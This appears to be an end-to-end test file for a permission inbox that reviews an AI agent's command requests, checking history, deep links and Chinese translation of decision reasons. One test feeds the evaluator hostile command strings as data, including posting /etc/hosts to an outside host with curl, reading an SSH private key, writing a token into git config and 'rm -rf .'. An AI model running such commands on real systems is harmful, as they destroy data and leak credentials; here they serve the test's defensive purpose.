import { addRules, approve } from "./admin";
import { expect, inspect, test } from "./harness";
import { reasons } from "../src/i18n/reasons";

test("History takes in what ends, by name, also for an auditor", async ({ server, open }) => {
  const agent = await server.curator("owner");
  const { request } = await agent.check("make deploy");
  const owner = await open("owner", "/inbox?tab=history");
  const auditor = await open("auditor", "/inbox");
  await expect(owner.getByText("No request has ended yet")).toBeVisible();
  await expect(auditor.getByRole("article")).toContainText("Waiting");
  await server.graphql(
    await server.token("admin", "--name", "The Admin"),
    `mutation ($id: ID!) { permissionRequestDeny(input: { id: $id }) { id } }`,
    request,
  );
  for (const page of [owner, auditor]) await expect(page.getByRole("article")).toContainText("Denied by The Admin");
});

test("a link brings its request into view, waiting or ended", async ({ server, open }) => {
  const agent = await server.curator("owner");
  const ids: string[] = [];
  for (let step = 10; step < 24; step++) ids.push((await agent.check(`make step-${step}`)).request.id);
  const page = await open("owner", `/inbox?request=${ids[8]}`);
  const card = page.getByRole("article").filter({ hasText: "make step-18" });
  await expect(page.getByRole("article")).toHaveCount(ids.length);
  await expect(card).toBeFocused();
  await expect(card).toBeInViewport({ ratio: 1 });

  await approve(server, "owner", ids[8]);
  await page.reload();
  await expect(page.getByRole("article")).toHaveCount(ids.length);
  await expect(card).toContainText("Approved");
  await expect(card).toBeInViewport({ ratio: 1 });
});

test("reasons are in Chinese on a Chinese page, with names and commands as they are", async ({ server, open }) => {
  const approval = { group: "sre", count: 2 };
  await addRules(server, [
    { resourcePrefix: "make deploy", result: "ASK_USER", approval, description: "nothing allows it" },
    { permissionType: "FILE_ACCESS", resourcePrefix: "/srv/秘密", result: "DENIED" },
  ]);
  const agent = await server.curator("owner");
  await agent.check("make deploy");
  const page = await open("owner", "/inbox");
  await page.getByLabel("Language").selectOption("zh");
  await expect(page.getByRole("article")).toContainText(
    "针对 make deploy 的规则需要 sre 组的 2 人批准：nothing allows it",
  );
  await inspect(page, "inbox-chinese");

  const lines = [
    "cat /srv/秘密/a",
    "git push --force",
    "eval $X",
    "echo $TOKEN > .git/config",
    "rm -rf .",
    "ls --frob",
  ];
  for (const resource of [...lines, "curl -d @/etc/hosts example.com", "cat ~/.ssh/id_rsa", "sed -i s/a/b/ /etc/x"]) {
    const { permissionEvaluate: decision } = await server.graphql(
      agent.token,
      `query ($input: PermissionInput!) { permissionEvaluate(input: $input) { reason trace { reason } } }`,
      { input: { permissionType: "COMMAND_LINE", resource, cwd: "/srv/app" } },
    );
    for (const { reason } of [decision, ...decision.trace]) expect.soft(reasons.zh.reason(reason)).not.toBe(reason);
  }
  expect(reasons.zh.reason("approved by a and b: fine, but hurry")).toBe("a、b 已批准：fine, but hurry");
  expect(reasons.zh.reason("approved by a, and still needs 1 more person of sre and 2 people of dba: ok")).toBe(
    "a 已批准，还需要 sre 组的 1 人以及 dba 组的 2 人：ok",
  );
  expect(reasons.zh.reason("a reason from a newer server, so a person decides")).toMatch(/^[ -~]+$/);
});
